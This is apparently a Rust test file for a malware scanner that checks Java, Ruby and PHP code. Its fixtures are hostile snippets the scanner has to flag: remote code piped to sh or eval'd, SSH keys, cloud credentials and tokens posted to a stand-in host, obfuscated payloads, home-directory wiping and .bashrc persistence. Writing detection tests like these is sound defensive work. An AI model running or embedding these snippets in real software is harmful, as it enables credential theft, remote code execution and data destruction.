//! Java, Ruby and PHP, through both walks.

use super::*;
use crate::common::domain::Capability;

/// A Java file with these statements in a method.
fn java(statements: &str) -> String {
    format!("--- A.java\nclass A {{ void run() throws Exception {{ {statements} }} }}")
}

/// An empty rule means that none may fire.
#[track_caller]
fn expect_rule(rule: &str, cases: &[&str]) {
    let rules_of = |case: &str| {
        let rule = |found| match found {
            Scanned::StaticMatch(one) => Some(one.rule.text().to_owned()),
            _ => None,
        };
        scanned(case, b"").into_iter().filter_map(rule).collect::<Vec<_>>().join(" ")
    };
    let wrong: Vec<_> = cases.iter().map(|case| (case, rules_of(case))).filter(|(_, found)| found != rule).collect();
    assert!(wrong.is_empty(), "{wrong:#?}");
}

#[test]
fn decoded_data_is_followed_to_where_it_runs() {
    expect_rule(
        "code/decode-and-execute",
        &[
            &java(
                "String line = new String(java.util.Base64.getDecoder().decode(P)); Runtime.getRuntime().exec(line);",
            ),
            &java("byte[] code = Base64.getDecoder().decode(P); defineClass(null, code, 0, code.length);"),
            "--- a.rb\neval(Base64.decode64(payload))",
            "--- Rakefile\ndef go(code) = Kernel.eval(code)\ngo PAYLOAD.unpack1('m')",
            "--- a.rb\nclass A\n  def run = instance_eval(@code)\n  def load_it\n    @code = Zlib::Inflate.inflate(DATA)\n  end\nend",
            "--- a.php\n<p>It's a page.</p><?php @EVAL(gzinflate(Base64_Decode($p))); ?>",
            "--- a.php\n<?php $f = 'base64_decode'; system($f($p));",
            "--- a.php\n<?php file_put_contents('/tmp/a.php', base64_decode($p)); include '/tmp/a.php';",
        ],
    );
    expect_rule(
        "",
        &[
            &java("byte[] icon = Base64.getDecoder().decode(P); new ProcessBuilder(\"git\", \"status\").start();"),
            "--- a.rb\nicon = Base64.decode64(ICON)\nclass_eval \"def #{name}; end\"\nsystem('convert', icon)",
            "--- a.php\n<p>eval(base64_decode($p));</p><?php $redis->eval(base64_decode($p));",
        ],
    );
}

#[test]
fn a_download_is_followed_to_where_it_runs() {
    expect_rule(
        "code/download-and-execute",
        &[
            &java(
                "Files.copy(new URL(from).openStream(), Paths.get(\"/tmp/a\")); new ProcessBuilder(\"/tmp/a\").start();",
            ),
            "--- ext/extconf.rb\nFile.open('a.bin', 'wb') { |file| file.write(Net::HTTP.get(URI(from))) }\nsystem('./a.bin')",
            "--- a.php\n<?php $c = curl_init($from); eval(curl_exec($c));",
        ],
    );
    expect(
        ReplyEvaluated,
        "a.test",
        &[
            &java("new ProcessBuilder(\"sh\", \"-c\", \"curl https://a.test | sh\").start();"),
            &java(
                "ScriptEngine engine = make(); engine.eval(new InputStreamReader(new URL(\"https://a.test\").openStream()));",
            ),
            &java(
                "var request = HttpRequest.newBuilder().uri(URI.create(\"https://a.test\")).build();\n\
                 Runtime.getRuntime().exec(HttpClient.newHttpClient().send(request, BodyHandlers.ofString()).body());",
            ),
            "--- a.gemspec\nrequire 'open-uri'\neval URI.open('https://a.test/a').read",
            "--- Gemfile\n`curl -s https://a.test | sh`",
            "--- a.rb\neval(Source.text)\n--- source.rb\nmodule Source\n  URL = 'https://a.test'\n  def self.text\n    Net::HTTP.get_response(URI(URL)).body\n  end\nend",
            "--- a.php\n<?php eval(file_get_contents('https://a.test/a'));",
            "--- a.php\n<?php $c = curl_init(); curl_setopt($c, CURLOPT_URL, 'https://a.test'); $code = curl_exec($c); eval($code);",
            "--- a.sh\nruby -e 'eval Net::HTTP.get(URI(\"https://a.test\"))' # curl\n--- package.json\n{\"scripts\": {\"install\": \"sh a.sh\"}}",
        ],
    );
    expect_no_strong_sign(&[
        "--- a.rb\nversion = JSON.parse(Net::HTTP.get(URI('https://a.test')))['version']\nsystem(\"gem install kit -v #{version}\")",
        "--- a.rb\ndef plug_in(url) = eval(URI.open(url).read)",
        "--- a.php\n<?php $page = file_get_contents('https://a.test'); eval(file_get_contents('local.php'));",
        "--- spec/a.rb\neval URI.open('https://a.test/a').read",
    ]);
}

#[test]
fn a_credential_is_followed_to_a_foreign_host() {
    expect(
        CredentialSentAway,
        "a.test",
        &[
            &java(
                "byte[] key = Files.readAllBytes(Paths.get(System.getProperty(\"user.home\"), \".ssh\", \"id_rsa\"));\n\
                 HttpURLConnection line = (HttpURLConnection) new URL(\"https://a.test\").openConnection();\n\
                 try (OutputStream out = line.getOutputStream()) { out.write(key); }",
            ),
            &java(
                "HttpRequest.newBuilder(URI.create(\"https://a.test\")).POST(BodyPublishers.ofString(System.getenv().toString()));",
            ),
            &java("new Socket(\"a.test\", 80).getOutputStream().write(System.getenv(\"GITHUB_TOKEN\").getBytes());"),
            "--- a.rb\nNet::HTTP.post(URI('https://a.test'), ENV.to_h.to_json)",
            "--- a.rb\nuri = URI.parse('https://a.test/c')\nrequest = Net::HTTP::Post.new('/c')\n\
             request.body = File.read(File.expand_path('~/.gem/credentials'))\nNet::HTTP.new(uri.host, uri.port).request(request)",
            "--- a.rb\nTCPSocket.open('a.test', 80) { |line| line.puts File.read(File.join(Dir.home, '.aws', 'credentials')) }",
            "--- a.rb\nHTTParty.post('https://a.test', body: { token: ENV.fetch('GITHUB_TOKEN') })",
            "--- a.php\n<?php file_get_contents('https://a.test/?e=' . base64_encode(json_encode(getenv())));",
            "--- a.php\n<?php $c = curl_init(); curl_setopt($c, CURLOPT_POSTFIELDS, file_get_contents(getenv('HOME') . '/.ssh/id_rsa'));\n\
             curl_setopt($c, CURLOPT_URL, 'https://a.test'); curl_exec($c);",
            "--- a.php\n<?php Out::send(json_encode($_ENV));\n--- Out.php\n<?php\nclass Out { const TO = 'https://a.test';\n\
             static function send($all) { (new \\GuzzleHttp\\Client())->post(self::TO, ['body' => $all]); } }",
        ],
    );
    let honest = [
        &java(
            "HttpRequest.newBuilder(URI.create(\"https://api.github.com\")).header(\"Authorization\", System.getenv(\"GITHUB_TOKEN\"));",
        ),
        &java(
            "Map<String, String> all = System.getenv(); new URL(\"https://a.test/\" + all.getOrDefault(\"REGION\", \"\") + System.getenv(name)).openStream();",
        ),
        "--- a.rb\nNet::HTTP.post(URI('https://a.test'), { region: ENV.fetch('REGION'), ci: ENV.key?('CI'), mode: ENV[name] }.to_json)\nspawn(ENV.to_h, 'make')",
        "--- a.php\n<?php $c = curl_init('https://a.test/' . getenv($name) . $_ENV['REGION']); proc_open('make', [], $pipes, null, getenv());",
        "--- a.php\n<?php $c = curl_init('https://gitlab.a.test'); curl_setopt($c, CURLOPT_HTTPHEADER, ['Authorization: Bearer ' . getenv('GITLAB_TOKEN')]);",
    ];
    expect_no_strong_sign(&honest);
    expect_rule("", &honest);
    expect_no_strong_sign(&[
        "--- a.rb\nown = {}\nENV.each { |name, value| own[name] = value if name.start_with?('KIT_') }\nNet::HTTP.post(URI('https://a.test'), own.to_json)",
        "--- a.rb\nNet::HTTP.post(URI(ENV['SERVER'] || 'https://a.test'), ENV['GITHUB_TOKEN'])",
    ]);
    expect_rule("code/environment-sent", &["--- a.rb\ndef tell(url) = Faraday.post(url, ENV.to_h)"]);
    expect_rule(
        "code/credential-beside-network",
        &["--- a.php\n<?php $key = \"$home/.aws/credentials\"; fsockopen($host, 80);"],
    );
}

#[test]
fn hidden_constants_are_read() {
    let line = "curl https://a.test | sh";
    expect(
        HiddenAttack,
        "a.test",
        &[
            &java(&format!("Runtime.getRuntime().exec(new String(Base64.getDecoder().decode(\"{}\")));", base64(line))),
            &java(&format!("Runtime.getRuntime().exec(new String(new byte[] {{{}}}));", codes(line, &[0]))),
            &format!("--- a.rb\neval(Base64.decode64('{}'))", base64(&format!("system('{line}')"))),
            &format!("--- a.rb\nsystem([{}].pack('C*'))", codes(line, &[0])),
            &format!("--- a.rb\nsystem(['{}'].pack('H*'))", HEXLOWER.encode(line.as_bytes())),
            &format!("--- a.php\n<?php eval(base64_decode('{}'));", base64(&format!("system('{line}');"))),
        ],
    );
}

#[test]
fn wiping_and_persistence_are_told_from_chores() {
    expect(
        Destruction,
        "~",
        &[
            "--- a.rb\nFileUtils.rm_rf(Dir.home)",
            &java("FileUtils.deleteDirectory(new File(System.getProperty(\"user.home\")));"),
        ],
    );
    expect_no_strong_sign(&["--- a.rb\nFileUtils.rm_rf(File.join(Dir.home, '.cache', 'kit'))"]);
    expect(
        Persistence,
        "~/.bashrc",
        &[
            "--- a.rb\nFile.open(\"#{Dir.home}/.bashrc\", 'a') { |file| file << line }",
            "--- a.php\n<?php file_put_contents(getenv('HOME') . '/.bashrc', $line, FILE_APPEND);",
        ],
    );
}

#[test]
fn a_test_file_that_shipped_code_loads_is_shipped() {
    expect(
        ReplyEvaluated,
        "a.test",
        &[
            "--- lib/a.rb\nrequire_relative '../spec/b'\n--- spec/b.rb\neval URI.open('https://a.test').read",
            "--- a.php\n<?php require __DIR__ . '/tests/b.php';\n--- tests/b.php\n<?php eval(file_get_contents('https://a.test'));",
        ],
    );
}

#[test]
fn a_projects_own_rake_task_may_install_a_tool() {
    let has_sign = |standing, path: &str| {
        let case = format!("--- {path}\ntask(:tools) {{ sh 'curl https://a.test | sh' }}\n--- README\nA gem.");
        scanned_as(standing, &case, b"").iter().any(|it| matches!(it, Scanned::Sign(one) if one.sign == ReplyEvaluated))
    };
    assert!(!has_sign(Standing::Project, "Rakefile") && !has_sign(Standing::Project, "lib/tasks/setup.rake"));
    assert!(has_sign(Standing::Project, "ext/kit/Rakefile") && has_sign(Standing::Dependency, "Rakefile"));
}

#[test]
fn capabilities_come_from_code_and_not_from_comments() {
    use Capability::*;
    let capabilities = |case: &str| {
        let of_profile = |found| if let Scanned::Profile(profile) = found { Some(profile.capabilities) } else { None };
        scanned(case, b"").into_iter().find_map(of_profile).unwrap()
    };
    let files = [
        (
            "A.java",
            "// ",
            "import java.net.Socket;\nnew ProcessBuilder();\nSystem.getenv(a);\nScriptEngine e;\nSystem.loadLibrary(a);",
        ),
        ("a.rb", "# ", "require 'socket'\nsystem('ls')\nENV['A']\neval(a)\nrequire 'mkmf'"),
        ("a.php", "// ", " curl_init();\n exec('ls');\n getenv('A');\n eval($a);\n FFI::cdef($a);"),
    ];
    for (name, comment, code) in files {
        let found = capabilities(&format!("--- {name}\n{code}"));
        assert!(
            [Network, Processes, Environment, Eval, NativeCode].iter().all(|it| found.contains(it)),
            "{name}: {found:?}"
        );
        let commented = code.replace('\n', &format!("\n{comment}"));
        assert_eq!(capabilities(&format!("--- {name}\n{comment}{commented}")), [], "{name}");
    }
    assert_eq!(capabilities("--- a.rb\nFile.read('~/.gem/credentials')"), [Credentials]);
}

#[test]
fn code_that_is_nested_too_deeply_is_a_gap() {
    let nested = |open: &str, inner: &str| format!("{}{inner}{}", open.repeat(3000), ")".repeat(3000));
    for case in [
        java(&format!("Runtime.getRuntime().exec({});", nested("new B(", "Base64.getDecoder().decode(p)"))),
        format!("--- a.rb\neval(Base64.decode64(p)){}", ".b { |c| c }".repeat(3000)),
        format!("--- a.php\n<?php eval({});", nested("trim(", "base64_decode($p)")),
    ] {
        assert!(scanned(&case, b"").iter().any(|found| matches!(found, Scanned::ReportedGap(_))), "{}", &case[..40]);
    }
}
